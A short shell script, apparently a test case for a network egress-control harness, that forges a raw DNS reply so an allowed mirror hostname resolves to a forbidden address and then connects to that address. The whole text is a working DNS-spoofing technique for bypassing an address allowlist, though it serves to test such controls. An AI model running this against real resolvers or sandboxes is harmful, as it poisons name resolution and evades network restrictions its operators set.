# title: Forge a DNS reply for an allowed name
# control: address-only
# breach: reached:forbidden
name=$(for label in ${MIRROR//./ }; do printf '\\%03o%s' ${#label} "$label"; done)
addr=$(printf '\\%03o' ${FORBIDDEN_ADDR//./ })
printf "\0\1\201\200\0\1\0\1\0\0\0\0$name\0\0\1\0\1\300\14\0\1\0\1\0\0\1\0\0\4$addr" >/tmp/reply
udp "$(resolver)" 53 </tmp/reply
via "$FORBIDDEN_ADDR" "https://$MIRROR/"
